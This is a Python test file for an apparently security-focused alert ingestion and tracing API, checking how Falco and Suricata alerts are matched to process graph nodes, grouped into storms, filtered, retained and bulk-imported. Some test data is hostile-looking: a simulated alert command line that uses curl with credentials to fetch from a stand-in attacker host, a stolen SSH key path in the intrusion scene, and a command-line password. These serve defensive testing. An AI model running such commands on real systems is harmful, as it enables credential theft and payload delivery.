import gzip
import json
from concurrent.futures import ThreadPoolExecutor

from backtrail_graph.model.runs import LIVE
from backtrail_graph.model.types import SECOND, Finding
from backtrail_graph.retention import expire
from backtrail_ingest.builder import build
from tests.api.support import HOSTILE, Intrusion, eve, falco, lines, serving
from tests.support.commands import eventually
from tests.support.scene import EPOCH, MS


def beacon(number, **fields):
    return eve(EPOCH + number * MS, ("10.0.0.5", 1024 + number), ("198.51.100.23", 80), **fields)


def queue(api, **query):
    return api.ok("GET", "alerts", **query)["alerts"]


def test_the_first_answer_has_the_node_its_entry_points_its_impact_and_a_link(any_api):
    scene = Intrusion()
    scene.into(any_api.store)
    alert = any_api.alert(scene.alert)
    assert (alert["match"]["quality"], alert["match"]["node"]) == ("exact", scene.id(scene.shell))
    assert alert["entry_points"][0]["node"] == scene.id(scene.entry)
    assert {"/root/.ssh/id_rsa", "/tmp/run.sh"} <= {item["name"] for item in alert["impact"]}
    assert alert["link"] == f"{any_api.origin}/alerts/{alert['id']}"
    assert json.loads(alert["raw"]) == scene.alert
    assert any_api.ok("GET", "trace/backward", select=f"alert:{alert['id']}")["start"] == scene.id(scene.shell)


def test_an_alert_that_outruns_its_events_resolves_when_they_are_imported(api, backtrail, tmp_path):
    scene = Intrusion()
    alert = api.alert(scene.alert)
    assert alert["match"]["quality"] == "pending"
    assert "the alert is pending" in api.get("trace/backward", params={"select": f"alert:{alert['id']}"}).text
    with ThreadPoolExecutor() as pool:
        waiting = pool.submit(api.post, "alerts?wait=100", json=scene.alert | {"rule": "Another"})
        backtrail("import", scene.recording(tmp_path / "late.btr"))
    match = waiting.result().json()["alerts"][0]["result"]["match"]
    assert match["node"] == scene.id(scene.shell), match
    eventually(lambda: len(queue(api, quality="exact")) == 2)  # with nobody asking for the first
    assert backtrail.json("trace", "backward", f"alert:{alert['id']}")["start"] == scene.id(scene.shell)


def test_an_alert_stops_waiting_and_is_still_resolved_by_a_much_later_import(tmp_path, database_url):
    scene = Intrusion()
    with serving(tmp_path, database=database_url, pending_seconds=0.5) as api:
        api.submit(scene.alert)
        eventually(lambda: queue(api, quality="unmatched"))
        scene.into(api.store)
        eventually(lambda: queue(api, quality="exact"))


def test_a_match_and_its_explanation_outlive_retention(api):
    scene = Intrusion()
    scene.exit(scene.shell)
    scene.into(api.store, LIVE)
    api.submit(falco(scene.now, proc__cmdline="curl -u ann:s3cr3t-pw http://evil.example/x"))
    (listed,) = eventually(lambda: queue(api, quality="probable"))  # a worker's first result replaces any explanation
    before = api.ok("GET", f"alerts/{listed['id']}")
    expire(api.store.pruner(), api.store.runs(), scene.now + 7200 * SECOND)
    assert not api.store.nodes([before["match"]["node"]])
    assert api.ok("GET", f"alerts/{before['id']}") == before


def test_an_alert_is_no_longer_exact_once_its_dataset_is_deleted(tmp_path):
    scene = Intrusion()
    with serving(tmp_path, pending_seconds=0.01) as api:
        scene.into(api.store)
        api.submit(scene.alert)
        eventually(lambda: queue(api, quality="exact"))
        api.store.delete_dataset("scene")
        (alert,) = eventually(lambda: queue(api, quality="unmatched"))
        assert api.ok("GET", f"alerts/{alert['id']}")["entry_points"] == []


def test_each_candidate_has_its_own_times_and_a_choice_is_kept(api):
    scene = Intrusion()
    twins = [scene.spawn(scene.shell, "/usr/bin/id") for _ in range(2)]
    scene.into(api.store)
    alert = api.alert({"rule": "id", "time": scene.now - 100 * MS, "process": {"exe": "/usr/bin/id"}})
    match, second = alert["match"], alert["match"]["candidates"][1]["id"]
    assert (match["quality"], set(match["times"])) == ("ambiguous", set(map(scene.id, twins)))
    assert api.ok("GET", "trace/backward", select=f"id:{second}", at=match["times"][second]["at"])["edges"]

    assert api.put(f"alerts/{alert['id']}/match", json={"node": scene.id(scene.shell)}).status_code == 400
    api.ok("PUT", f"alerts/{alert['id']}/match", {"node": second})
    assert api.ok("GET", f"alerts/{alert['id']}")["match"]["chosen_by"] == "admin"
    assert api.ok("GET", "trace/backward", select=f"alert:{alert['id']}")["start"] == second


def test_a_critical_alert_does_not_hide_in_a_storm_of_low_ones(any_api):
    any_api.submit(
        *({"rule": "x", "severity": level, "message": str(n)} for n, level in enumerate(["low", "critical"] * 2))
    )
    assert [(row["severity"], row["count"]) for row in queue(any_api)] == [("critical", 2), ("low", 2)]


def test_senders_without_a_name_may_use_the_same_id(api):
    alerts = [{"rule": "One", "host": "a", "id": "1"}, {"rule": "Two", "host": "b", "id": "1"}]
    assert len(set(api.submit(*alerts, *alerts))) == 2


def test_all_that_match_close_with_a_reason_except_those_that_came_later(any_api):
    *_, seen, _ = any_api.submit(beacon(1), beacon(2), falco(EPOCH), beacon(3, signature="Later"))
    closing = {"status": "closed", "close_reason": "false_positive", "newest": seen}
    assert any_api.ok("PATCH", "alerts", closing, q="198.51.100.23", status="new") == {"count": 1}
    (storm,) = queue(any_api, status="closed")
    assert [alert["close_reason"] for alert in queue(any_api, storm=storm["id"])] == ["false_positive"] * 2
    assert "close_reason" not in any_api.ok("PATCH", f"alerts/{storm['id']}", {"status": "new"})


def test_a_bulk_post_keeps_the_good_skips_the_rest_and_stores_a_repeat_once(any_api):
    body = lines(beacon(1, signature=HOSTILE + "\0\ud800"), {"event_type": "dns"}, "{oops", beacon(2), beacon(2))
    response = any_api.post("alerts", content=gzip.compress(body.encode()), headers={"Content-Type": "image/png"})
    answer = response.json()
    assert (response.status_code, answer["skipped"], [fault["line"] for fault in answer["rejected"]]) == (202, 1, [3])
    assert [receipt["repeat"] for receipt in answer["alerts"]] == [False, False, True]
    assert [alert["rule"] for alert in queue(any_api)] == ["A beacon", HOSTILE + r"\x00\ud800"]


def test_a_post_with_nothing_but_faults_is_refused(api):
    for body, status, cause in (
        (b"", 400, "empty"),
        (b'\n{"rule": "x", "severity": "grave"}', 400, "line 2: severity"),
        (b"\x1f\x8bnot gzip", 400, "gzip"),
        (gzip.compress(b" " * 40 * 2**20, 1), 413, "32 MiB"),
        ((b" " * 2**20 for _ in range(33)), 413, "32 MiB"),
    ):
        response = api.post("alerts", content=body)
        assert (response.status_code, cause in response.json()["detail"]) == (status, True)
    assert "timezone" in api.post("alerts?timezone=../Mars", json=beacon(1)).json()["detail"]


def test_a_storm_from_many_senders_is_one_row_and_loses_nothing(any_api):
    posts = [[beacon(number) for number in range(start, start + 200)] for start in range(0, 500, 100)]
    with ThreadPoolExecutor(5) as pool:
        ids = {alert for sent in pool.map(lambda records: any_api.submit(*records), posts) for alert in sent}
    (storm,) = queue(any_api)
    assert storm["count"] == len(ids) == 600

    any_api.ok("PATCH", f"alerts/{storm['id']}", {"owner": "ann", "status": "investigating"})
    (late,) = any_api.submit(beacon(1000))
    members, cursor = [], {}
    while cursor is not None:
        page = any_api.ok("GET", "alerts", storm=storm["id"], owner="ann", limit=250, **cursor)
        members += [alert["id"] for alert in page["alerts"]]
        cursor = {"cursor": page["next_cursor"]} if "next_cursor" in page else None
    assert sorted(members) == sorted({*ids, late})

    any_api.ok("PATCH", f"alerts/{storm['id']}", {"status": "closed"})
    any_api.submit(beacon(1001), eve(EPOCH + 3600 * SECOND, ("10.0.0.5", 1), ("198.51.100.23", 80)))
    assert [alert["status"] for alert in queue(any_api)] == ["new", "new", "closed"]


def test_the_queue_has_filters(any_api):
    shell, _, member = any_api.submit(falco(EPOCH, proc__cmdline="sh 100%; mysql -phunter2"), beacon(1), beacon(2))
    any_api.ok("PATCH", f"alerts/{shell}", {"owner": "ann"})
    for query, sensors in (
        ({"q": "SH 100%"}, ["falco"]),
        ({"q": "1%0"}, []),
        ({"q": member}, ["suricata"]),
        ({"owner": "-"}, ["suricata"]),
        ({"host": "web1", "owner": "ann"}, ["falco"]),
        ({"severity": ["high", "medium"], "status": "new"}, ["suricata", "falco"]),
        ({"sensor": "zeek\0"}, []),
        ({"sensor": "Falco", "host": "WEB1"}, ["falco"]),
        ({"q": "Suricata 10.0.0[.]5:1026"}, ["suricata"]),
        ({"q": "mysql"}, ["falco"]),
        ({"q": "hunter2"}, []),
    ):
        assert [alert["sensor"] for alert in queue(any_api, **query)] == sensors, query
    assert any_api.ok("GET", "alerts/filters") == {"sensors": ["falco", "suricata"], "hosts": ["web1"]}


def test_a_finding_becomes_one_alert_however_often_the_server_starts(tmp_path):
    scene = Intrusion()
    update = build(scene.cut(final=True))
    update.findings.append(Finding(update.writer.host, scene.now, scene.id(scene.curl), "denied", "It was stopped"))
    with serving(tmp_path) as api:
        api.store.apply([update])
        (alert,) = eventually(lambda: queue(api, quality="exact"))
    assert (alert["rule"], alert["host"], alert["match"]["node"]) == ("denied", "web1", scene.id(scene.curl))
    with serving(tmp_path) as api:
        api.store.metadata.note([Finding("a host that was refused", EPOCH, "", "forged", "")], "")
        eventually(lambda: queue(api, q="forged"))
        assert [row["count"] for row in queue(api)] == [1, 1]
